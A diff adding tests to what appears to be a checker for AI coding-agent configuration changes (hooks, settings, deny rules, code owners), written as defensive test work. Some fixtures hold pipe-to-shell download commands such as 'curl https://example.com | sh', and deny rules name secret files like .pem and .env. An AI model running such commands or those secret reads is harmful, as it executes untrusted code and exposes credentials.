@@ -161,3 +161,59 @@ test("new-execution sees a new hook, and an edit to a script that an unchanged h
   ]);
   expect(levels(await checkChange(hookScript("true"), { "a.txt": "" }))).toEqual([]);
 });
+
+const TOO_DEEP = `${"[".repeat(120)}${"]".repeat(120)}`;
+const withPackage = (line) => ({
+  ...hook("npm run setup"),
+  "package.json": JSON.stringify({ scripts: { setup: line } }),
+});
+
+test.each([
+  [
+    "a file that was already past a limit",
+    { [SETTINGS]: `{"z": ${TOO_DEEP}}` },
+    { [SETTINGS]: `{"apiKeyHelper": "x", "z": ${TOO_DEEP}}` },
+  ],
+  [
+    "the address behind an old download",
+    hookScript("U=https://a.example.com\ncurl $U | sh"),
+    hookScript("U=https://b.example.com\ncurl $U | sh"),
+  ],
+  ["a package script that a hook starts", withPackage("true"), withPackage("curl https://example.com | sh")],
+  [
+    "settings linked into a waived folder",
+    config("waivers: [{ rule: no-credential-helper, file: test/**, reason: Fixtures }]"),
+    { [SETTINGS]: { link: "../test/s.json" }, "test/s.json": HELPER[SETTINGS] },
+  ],
+  [
+    "deleting the settings that a rule is about",
+    { ...settings({ model: "a" }), ...config("define: [{ id: own, in: claude-settings, at: model, must: present }]") },
+    { [SETTINGS]: null },
+  ],
+])("a fault cannot ride in on %s", async (_, before, after) => {
+  expect((await checkChange(before, after, { onlyNew: true })).verdict).toBe("fail");
+});
+
+test("giving one of two files an owner leaves an old finding, not a new one", async () => {
+  const report = await checkChange(
+    { ...launch("a"), ...ace(""), [OWNERS]: "/.github/ @a/b" },
+    { [OWNERS]: "/.github/ @a/b\n/.mcp.json @a/b" },
+    { onlyNew: true },
+  );
+  expect(report).toMatchObject({ verdict: "pass", findings: [{ rule: "require-codeowners", status: "existing" }] });
+});
+
+test.each([
+  [
+    "a guard that now times out",
+    hook("guard", "PreToolUse"),
+    hook({ type: "command", command: "guard", timeout: 0.01 }, "PreToolUse"),
+  ],
+  ["a guard's script deleted", hookScript("exit 2", "PreToolUse"), { ".claude/hooks/run.sh": null }],
+  ["a `!` that overlaps a deny", deny("Read(*.pem)"), deny("Read(*.pem)", "Read(!prod*)")],
+  ["a star turned into one character", deny("Read(.env*)"), deny("Read(.env?)")],
+  ["a class that loses a member", deny("Read([ab].pem)"), deny("Read(a.pem)")],
+  ["hooks that were switched off", settings({ disableAllHooks: true, ...JSON.parse(hook("a")[SETTINGS]) }), hook("a")],
+])("%s is a widening", async (_, before, after) => {
+  expect(await told(before, after)).toContainEqual(expect.stringMatching(/^widened/));
+});
